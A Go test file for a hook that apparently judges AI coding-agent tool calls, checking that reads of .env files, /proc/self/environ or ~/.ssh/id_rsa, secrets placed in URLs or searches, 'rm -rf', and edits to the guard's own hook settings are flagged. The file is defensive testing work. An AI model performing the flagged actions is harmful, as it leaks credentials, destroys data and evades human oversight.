package hook_test

import (
	"fmt"
	"strings"
	"testing"

	"guard/hook"
	"guard/internal/guardtest"
)

func TestTools(t *testing.T) {
	p := newProject(t)
	p.put(".git/config", "[core]\nhooksPath = tools/hooks\n")
	judge := hook.New(p.policy("rules: [{tool: mcp__mail, verdict: ask}, {tool: mcp__mail__list, verdict: pass}, {tool: PushNotification, verdict: pass}]"))
	fill := strings.NewReplacer("APP", p.Project, "HOME", p.Home, "PASSWORD", password, "TOKEN", "ghp_"+"wWPw5k4aXcaT4fNP0UcnZwJUVFk6LO0pINUx",
		"LONG", strings.Repeat("a=b&", 51))
	for _, c := range [][3]string{
		{"Bash", `{"command": "git push", "Command": "ls"}`, "git.push"},
		{"Bash", `{"Command": "git push", "command": "ls", "description": "git push"}`, ""},
		{"Monitor", `{"command": "git push"}`, "git.push"},
		{"Monitor", `{"ws": {}}`, ""},
		{"Monitor", `{"ws": {"url": "wss://x.example/PASSWORD"}}`, "secret.value"},
		{"ExitWorktree", `{"action": "remove", "discard_changes": true}`, "git.discard"},
		{"ExitWorktree", `{"action": "keep"}`, ""},
		{"PowerShell", `{"command": "git push"}`, "git.push"},
		{"PowerShell", `{"command": "if ($a) { Get-Item }"}`, ""},
		{"Read", `{"file_path": "APP/main.txt"}`, ""},
		{"Read", `{"file_path": "APP/.env.example"}`, ""},
		{"Read", `{"file_path": "APP/config/.env"}`, "secret.print"},
		{"Read", `{"file_path": "APP/linked"}`, "secret.print"},
		{"Read", `{"file_path": "/proc/self/environ"}`, "secret.environment"},
		{"Grep", `{"pattern": ".env", "output_mode": "content"}`, ""},
		{"Grep", `{"pattern": "A", "path": "config/.env", "output_mode": "count"}`, ""},
		{"Grep", `{"pattern": "A", "path": "config/.env", "output_mode": "content"}`, "secret.print"},
		{"Grep", `{"pattern": "A", "path": "config/.env", "glob": "*", "output_mode": "content"}`, "secret.print"},
		{"Grep", `{"pattern": "A", "glob": "**/.env*", "output_mode": "content"}`, "secret.print"},
		{"Grep", `{"pattern": "A", "glob": ".env, src/*.js", "output_mode": "content"}`, "secret.print"},
		{"Grep", `{"pattern": "A", "glob": "*.js !.env", "output_mode": "content"}`, ""},
		{"Write", `{"file_path": "APP/noncharacters.txt", "content": "\ufdd3 \ufdd4 \ufdd5"}`, ""},
		{"Bash", `{"command": "echo \ufdd4 \ufdd5"}`, ""},
		{"Glob", `{"pattern": "**/.env"}`, ""},
		{"Write", `{"file_path": "APP/a.md", "content": "rm -rf /\nTOKEN"}`, "secret.value"},
		{"Write", `{"file_path": "APP/a.md", "content": "rm -rf /\nghp_xxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxx"}`, ""},
		{"Write", `{"file_path": "APP/.env", "content": "A=1"}`, "secret.write"},
		{"Write", `{"file_path": "APP/.env", "content": "DB_PASS\u0057ORD=\n"}`, ""},
		{"Write", `{"file_path": "APP/outside/a", "content": ""}`, "write.outside"},
		{"Write", `{"file_path": "APP/tools/hooks/pre-commit", "content": ""}`, "guard.settings"},
		{"Write", `{"file_path": "APP/docs/pre-commit", "content": ""}`, ""},
		{"Write", `{"file_path": "/tmp/a", "content": ""}`, ""},
		{"Edit", `{"file_path": "APP/.claude/settings.json", "old_string": "a", "new_string": ""}`, "guard.settings"},
		{"Edit", `{"file_path": "APP/.git/config", "old_string": "a", "new_string": "\thooksPath = x"}`, "guard.settings"},
		{"Edit", `{"file_path": "APP/a.py", "old_string": "PASSWORD", "new_string": "os.environ['P']"}`, ""},
		{"MultiEdit", `{"file_path": "APP/a.py", "edits": [{"new_string": "a"}, {"new_string": "PASSWORD"}]}`, "secret.value"},
		{"NotebookEdit", `{"notebook_path": "HOME/a.ipynb", "new_source": ""}`, "write.outside"},
		{"WebFetch", `{"url": "https://x.example/?q=go"}`, ""},
		{"WebFetch", `{"url": "https://x.example/#LONG"}`, ""},
		{"WebFetch", `{"url": "https://x.example/?LONG"}`, "url.query"},
		{"WebFetch", `{"url": "https://x.example/%zz?LONG"}`, "url.query"},
		{"WebFetch", `{"url": "https://x.example/TOKEN"}`, "secret.value"},
		{"WebSearch", `{"query": "what is PASSWORD"}`, "secret.value"},
		{"WebSearch", `{"query": "rm -rf / explained"}`, ""},
		{"mcp__notes__add", `{"a": [{"b": "PASSWORD"}]}`, "secret.value"},
		{"mcp__notes__add", `{"command": "git push"}`, ""},
		{"mcp__mail__send", `{}`, "tool.mcp__mail"},
		{"mcp__mail__list", `{}`, ""},
		{"SendUserFile", `{"files": ["a"]}`, "send.tool"},
		{"SendUserFile", `{"files": ["a", "config/.env"]}`, "secret.value"},
		{"Artifact", `{"file_path": "a.html"}`, "send.tool"},
		{"Artifact", `{"action": "upload_asset", "file_path": "linked"}`, "secret.value"},
		{"Artifact", `{"action": "list"}`, ""},
		{"RemoteTrigger", `{"action": "create"}`, "send.tool"},
		{"RemoteTrigger", `{"action": "get_run_log"}`, ""},
		{"Projects", `{"method": "project_write", "content": "a"}`, "send.tool"},
		{"Projects", `{"method": "project_search", "query": "a"}`, ""},
		{"Projects", `{"method": "project_search", "query": "PASSWORD"}`, "secret.value"},
		{"ReadMcpResourceTool", `{"server": "a", "uri": "a://PASSWORD"}`, "secret.value"},
		{"PushNotification", `{"message": "done"}`, ""},
		{"TodoWrite", `{"todos": []}`, ""},

		{"shell", `{"command": ["bash", "-lc", "git push"]}`, "git.push"},
		{"apply_patch", `{"command": "*** Begin Patch\n*** Add File: a.txt\n+*** Delete File: /\n*** End Patch"}`, ""},
		{"apply_patch", `{"command": "*** Begin Patch\n*** Delete File: main.txt\n*** End Patch"}`, "delete.inside"},
		{"apply_patch", `{"command": "*** Begin Patch\n*** Update File: main.txt\n*** Move to: ../other/a\n*** End Patch"}`, "write.outside"},
		{"apply_patch", `{"command": "*** Begin Patch\n*** Update File: main.txt\n+PASSWORD\n*** End Patch"}`, "secret.value"},
		{"run_shell_command", `{"command": "rm main.txt", "dir_path": "../other"}`, "delete.outside"},
		{"write_file", `{"file_path": ".gemini/settings.json", "content": "{}"}`, "guard.settings"},
		{"read_file", `{"file_path": "~/.ssh/id_rsa"}`, "secret.print"},
		{"web_fetch", `{"prompt": "read https://x.example/?LONG please"}`, "url.query"},
	} {
		call, err := hook.Parse(fmt.Appendf(nil, `{"cwd": %q, "tool_name": %q, "tool_input": %s}`, p.Project, c[0], fill.Replace(c[1])))
		if got := judge.Judge(call); err != nil || got.Rule != c[2] {
			t.Errorf("%s %s: got %q, want %q (%v) %s", c[0], c[1], got.Rule, c[2], err, got.Message)
		}
	}
}

// No proxy sees a search, so the hook must know every .env file.
func TestSearchesKnowDeepSecrets(t *testing.T) {
	p := newProject(t)
	p.put(strings.Repeat("a/", 20)+".env", "API_KEY=deep-Value-0001")
	call, err := hook.Parse([]byte(`{"tool_name": "WebSearch", "tool_input": {"query": "deep-Value-0001"}}`))
	if got := hook.New(p.policy("")).Judge(call); err != nil || got.Rule != "secret.value" {
		t.Errorf("got %+v, %v", got, err)
	}
}

func TestTrackedFixturesAreStagedInAnyWorkTree(t *testing.T) {
	p := project{guardtest.New(t)}
	p.Sh("git init -q && echo a > test.key && git add test.key && git commit -qm a && git worktree add -q trees/a && echo b > trees/a/new.key").Succeeds()
	judge := p.judge("")
	for command, rule := range map[string]string{
		"git add test.key": "", "cd trees/a && git add test.key": "", "cd trees/a && git add -A :!new.key": "", "cd trees/a && git add -A": "git.add-secret",
	} {
		if got := judge(command); got.Rule != rule {
			t.Errorf("%s: got %q, want %q", command, got.Rule, rule)
		}
	}
}

func TestOutsideSaysWhetherAGrantCouldHelp(t *testing.T) {
	judge := newProject(t).judge("")
	for command, want := range map[string]bool{"git push": false, "rm -rf src": false, "echo a > ../other/a": true, "chmod -R 777 ../other": true} {
		if got := judge(command); got.Outside != want {
			t.Errorf("%s: got %+v", command, got)
		}
	}
}

func TestMalformedPayloads(t *testing.T) {
	for _, payload := range []string{
		``, `null`, `[]`, `{`, `{}`, `{"tool_name": 1}`, `{"Tool_Name": "Bash"}`, `{"tool_name": "Bash"}`, `{"tool_name": "Bash", "tool_input": "ls"}`,
		`{"tool_name": "Bash", "tool_input": {"command": 1}}`, `{"tool_name": "Bash", "tool_input": {"command": null}}`, `{"tool_name": "Write", "tool_input": {}}`,
	} {
		if _, err := hook.Parse([]byte(payload)); err == nil {
			t.Errorf("%s parses", payload)
		}
	}
}
